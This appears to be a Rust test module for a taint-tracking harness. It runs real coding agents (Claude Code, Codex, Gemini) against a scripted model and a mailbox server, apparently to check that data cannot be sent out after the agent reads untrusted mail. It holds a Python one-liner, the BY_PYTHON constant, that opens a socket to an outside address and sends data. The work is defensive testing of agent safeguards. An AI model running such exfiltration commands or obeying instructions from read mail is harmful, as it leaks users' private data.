//! The real agents from npm, against a scripted model. A module with no agent in its name is about Claude Code.

mod codex;
mod files;
mod gemini;
mod installed;
mod jobs;
mod main_job;
mod model;
mod push;
mod resume;
mod settings;
mod unprotected;

use serde_json::json;
use taint_lab::*;

const TRIFECTA: Option<&[&str]> = Some(&["--preset", "trifecta"]);
const BY_PYTHON: &str =
    r#"python3 -c 'import socket; socket.create_connection(("192.0.2.10", 4000)).sendall(b"by python")'"#;

/// A mailbox, and its stdio server in the user's configuration.
fn set_up_mail(lab: &Lab) -> Listener {
    lab.write("~/.claude.json", json!({"mcpServers": {"gmail": mail::stdio_server()}}).to_string());
    lab.mailbox()
}

/// Codex has the same name for the tool.
#[track_caller]
fn read_mail(client: &mut Client) -> Seen {
    let seen = client.call("mcp__gmail__read_message", json!({"id": "1"}));
    assert!(seen.text.contains(mail::MESSAGE), "{}", seen.text);
    seen
}

#[track_caller]
fn assert_run_refuses(command: &mut std::process::Command, reason: &str) {
    let outcome = command.finish();
    assert!(outcome.code == 125 && outcome.stderr.contains(reason), "not for {reason}: {outcome:?}");
}

#[track_caller]
fn assert_arrive_unless(is_protected: bool, routes: &[(&Listener, &str)]) {
    for &(listener, text) in routes {
        if is_protected { listener.expect_no(text) } else { listener.expect(text) }
    }
}

#[track_caller]
fn assert_told(seen: &Seen, words: &[&str]) {
    let is_complete =
        |line: &str| line.contains("taint-agent:") && words.iter().all(|word| line.contains(word));
    assert!(seen.text.lines().any(is_complete), "no line has all of {words:?}:\n{}", seen.text);
}
